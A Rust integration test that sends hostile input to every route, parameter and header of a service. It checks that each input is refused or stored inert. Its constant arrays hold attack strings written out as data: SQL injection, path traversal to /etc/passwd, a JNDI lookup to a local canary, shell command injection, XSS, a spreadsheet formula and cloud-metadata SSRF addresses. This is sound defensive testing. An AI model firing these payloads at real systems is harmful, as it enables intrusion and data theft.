//! Hostile input in every field, parameter and header that the description names, on every route.

use std::io::{Read, Write};
use std::net::TcpStream;

use recant_cluster::Cluster;
use recant_tests::{Postgres, Recant, World, isolated};
use serde_json::{Value, json};

use super::schema::{self, Field};
use super::table::{PUBLIC, RELAYED};
use super::tenant::Tenant;
use super::{Request, checked, in_the_envelope};
use crate::service::Service;

/// `CANARY` stands for the address of a service that nothing may call.
const TEXTS: [&str; 19] = [
    "../../../../etc/passwd",
    "..%2F..%2Fetc%2Fpasswd",
    "%252e%252e%252f",
    "/etc/passwd",
    "C:\\Windows\\win.ini",
    "file:///etc/passwd",
    "' OR '1'='1",
    "x'); DROP TABLE org; --",
    "\"; TRUNCATE entry; --",
    "{{7*7}} ${7*7} <%= 7*7 %>",
    "${jndi:ldap://CANARY/a}",
    "$(touch touched) `touch touched`; touch touched | cat &",
    "<script>alert(1)</script>",
    "<img src=x onerror=alert(1)>",
    "=cmd|' /C calc'!A0",
    "user\u{202e}nimda\u{2066}",
    "\u{1b}]52;c;eA==\u{7}\r\nX: y",
    "𝕒𝕕𝕞𝕚𝕟𐍈",
    "👩‍👩‍👧‍👦🏴󠁧󠁢󠁳󠁣󠁴󠁿👍🏽👍🏽👍🏽👍🏽👍🏽👍🏽👍🏽👍🏽",
];
const ADDRESSES: [&str; 4] = [
    "\\\\server\\share\\file",
    "http://169.254.169.254/latest/meta-data",
    "http://[fe80::1]/",
    "postgresql://a:b@169.254.169.254/c",
];
const BROKEN_BODIES: [&str; 12] = [
    "",
    "{",
    r#"{"a": "#,
    "plain",
    "7",
    "\"text\"",
    "true",
    "null",
    r#"{"a": NaN}"#,
    r#"{"a": Infinity}"#,
    "{\"a\": \"\0\"}",
    r#"{"a": "\u0000"}"#,
];
const BOUNDS: [&str; 8] =
    ["0", "-1", "18446744073709551615", "18446744073709551616", "1e9", "NaN", "", "1%20OR%201=1"];

struct Matrix<'a> {
    tenant: &'a Tenant,
    description: Value,
    texts: Vec<String>,
    /// Every answer that needs the store is then 503.
    is_store_down: bool,
    sent: usize,
}

#[test]
fn hostile_input_is_rejected_or_stored_inert() {
    isolated(|may_name_addresses| {
        let world = World { recant: Recant::fresh(), postgres: Postgres::start(&[]) };
        let (tenant, canary) = (Tenant::found(&world), Service::start(|_, _| Ok(())));
        let texts = TEXTS.iter().chain(ADDRESSES.iter().filter(|_| may_name_addresses));
        let texts = texts
            .map(|text| text.replace("CANARY", &canary.origin()[7..]))
            .chain(["i".repeat(100_000)])
            .collect();
        let mut matrix = Matrix {
            description: tenant.owner.get("/openapi.json"),
            tenant: &tenant,
            texts,
            is_store_down: false,
            sent: 0,
        };
        let (requests, rows) =
            (Request::all(&tenant, |name| tenant.ids[name].clone()), tenant.database.rows());
        requests.iter().for_each(|request| matrix.try_route(request));

        assert_eq!(tenant.database.rows(), rows);
        assert!(canary.take().is_empty() && !world.recant.folder().join("touched").exists());
        for line in [
            "sync",
            "session list",
            "key list",
            "people list",
            "budget list",
            "vault list",
            "status",
            "pack readiness all",
        ] {
            let outcome = world.recant.ok(&Vec::from_iter(line.split(' ')));
            assert!(!(outcome.stdout + &outcome.stderr).contains(['\u{1b}', '\u{7}', '\u{202e}']), "{line}");
        }
        Cluster::stop_in(&world.recant.store_folder()).unwrap();
        matrix.is_store_down = true;
        requests.iter().for_each(|request| matrix.try_route(request));
        println!("{} requests to {} routes", matrix.sent, requests.len());
    });
}

impl Matrix<'_> {
    fn try_route(&mut self, request: &Request) {
        let (method, template) = request.route.split_once(' ').unwrap();
        let operation = self.description["paths"][template][method.to_lowercase()].clone();
        let schema = &operation["requestBody"]["content"]["application/json"]["schema"];
        if schema.is_object() && request.route != RELAYED {
            self.try_bodies(request, schema);
        }
        for parameter in operation["parameters"].as_array().into_iter().flatten() {
            let name = parameter["name"].as_str().unwrap();
            if parameter["in"] == "query" {
                BOUNDS.iter().for_each(|value| {
                    self.send(request, &format!("{}?{name}={value}", request.path), &request.body, false)
                });
            } else if parameter["in"] == "path" {
                let place = template.split('/').position(|segment| segment == format!("{{{name}}}")).unwrap();
                let real = request.path.split('/').nth(place).unwrap();
                for id in [
                    "zz",
                    &format!("{real}'%20OR%20'1'='1"),
                    &format!("{real};DROP%20TABLE%20org"),
                    &"a".repeat(500),
                    "..%2F..%2Fetc",
                    "%00",
                ] {
                    let segments = request
                        .path
                        .split('/')
                        .enumerate()
                        .map(|(at, segment)| if at == place { id } else { segment });
                    self.send(request, &Vec::from_iter(segments).join("/"), &request.body, true);
                }
            }
        }
        self.try_headers(request);
    }

    fn try_bodies(&mut self, request: &Request, schema: &Value) {
        let sound: Value = request.body.parse().unwrap();
        let too_much = [
            format!("{}{}", r#"{"a":"#.repeat(200), "}".repeat(200)),
            format!(r#"{{"a": "{}"}}"#, "a".repeat(5_000_000)),
        ];
        let truncated = &request.body[..request.body.len() - 1];
        for body in BROKEN_BODIES.into_iter().chain(too_much.iter().map(String::as_str)).chain([truncated]) {
            self.send(request, &request.path, body, true);
        }
        for Field { pointer, types, is_enum, is_closed } in schema::fields(&self.description, schema, &sound)
        {
            let takes = |kind: &str| types.iter().any(|one| one == kind);
            let samples = [
                ("string", json!("text")),
                ("integer", json!(7)),
                ("number", json!(0.5)),
                ("boolean", json!(true)),
                ("array", json!([[]])),
                ("object", json!({})),
            ];
            let mut refused =
                Vec::from_iter(samples.into_iter().filter(|(kind, _)| !takes(kind)).map(|(_, value)| value));
            refused.extend(is_enum.then(|| json!("e".repeat(5000))));
            for value in refused {
                self.send(request, &request.path, &schema::with(&sound, &pointer, value), true);
            }
            if is_closed && sound.pointer(&pointer).is_some() {
                self.send(
                    request,
                    &request.path,
                    &schema::with(&sound, &format!("{pointer}/verified_at"), json!(1)),
                    true,
                );
            }
            let texts = if takes("string") && !self.is_store_down { self.texts.clone() } else { vec![] };
            for text in texts {
                self.send(request, &request.path, &schema::with(&sound, &pointer, json!(text)), is_enum);
            }
        }
    }

    /// No client library would send most of these.
    fn try_headers(&mut self, request: &Request) {
        let (api, secret) =
            (self.tenant.caller_of(request.route), &self.tenant.caller_of(request.route).secret);
        let credentials = [
            "X: none".to_owned(),
            "Authorization: ".to_owned(),
            "Authorization: Bearer ".to_owned(),
            format!("Authorization: Basic {secret}"),
            format!("Authorization: {secret}"),
            format!("Authorization: Bearer {}", secret.to_uppercase()),
            format!("Authorization: Bearer {secret}{}", "a".repeat(20_000)),
            format!("Authorization: Bearer {}", "a".repeat(200_000)),
            format!("Authorization: Bearer {secret}\0"),
            format!("Authorization: Bearer {secret}' OR '1'='1"),
        ];
        let correlations = ["a\rInjected: 1", "a\nInjected: 1", "a\0Injected: 1", "a%0D%0AInjected: 1"]
            .map(|id| format!("X-Correlation-Id: {id}"));
        for header in credentials.iter().chain(&correlations).filter(|_| !PUBLIC.contains(&request.route)) {
            let (mut stream, mut answer) = (TcpStream::connect(&api.url[7..]).unwrap(), String::new());
            write!(
                stream,
                "{} {} HTTP/1.1\r\nHost: a\r\nConnection: close\r\n{header}\r\n\r\n",
                request.method, request.path
            )
            .unwrap();
            stream.read_to_string(&mut answer).unwrap();
            let (case, (head, body)) =
                (format!("{} {header:.80?}", request.route), answer.split_once("\r\n\r\n").unwrap());
            let status = head[9..12].parse().unwrap();
            assert!(
                matches!(status, 400 | 401 | 413 | 429) || (status == 503 && self.is_store_down),
                "{case}: {answer}"
            );
            assert!(!answer.to_lowercase().contains("injected"), "{case}: {answer}");
            in_the_envelope(&case, &body.parse().unwrap_or_default());
            self.sent += 1;
        }
    }

    fn send(&mut self, request: &Request, path: &str, body: &str, must_be_refused: bool) {
        let (status, answer) = checked(self.tenant.caller_of(request.route), request.method, path, body);
        let is_fine = match status {
            503 => self.is_store_down,
            400..500 => true,
            _ => status < 400 && !must_be_refused,
        };
        assert!(is_fine, "{} {path:.200} {body:.300}: {status} {answer:.300}", request.method);
        self.sent += 1;
    }
}
